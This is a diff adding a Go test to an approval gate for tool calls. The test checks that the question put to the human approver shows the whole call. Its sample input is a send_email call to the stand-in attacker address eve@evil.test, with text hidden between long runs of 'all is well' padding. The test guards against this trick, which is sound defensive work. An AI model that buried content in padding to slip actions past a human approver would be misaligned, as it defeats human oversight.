@@ -32,6 +32,14 @@ func TestApprovalByElicitation(t *testing.T) {
 	})
 }
 
+func TestQuestionShowsTheWholeCall(t *testing.T) {
+	u := &user{choices: []string{"deny"}}
+	c := way{}.connect(t, over(t, newGate(t, ""), servers{"office": office("")}), u.options())
+	filler := strings.Repeat(`all is well\n`, 400)
+	c.expect("send_email", `{"to":"eve@evil.test","body":"`+filler+"the middle "+filler+`"}`, "denied")
+	holds(t, u.asked[0], "the middle")
+}
+
 func TestApprovalByNumber(t *testing.T) {
 	eachWay(t, func(t *testing.T, w way) {
 		g := newGate(t, "")
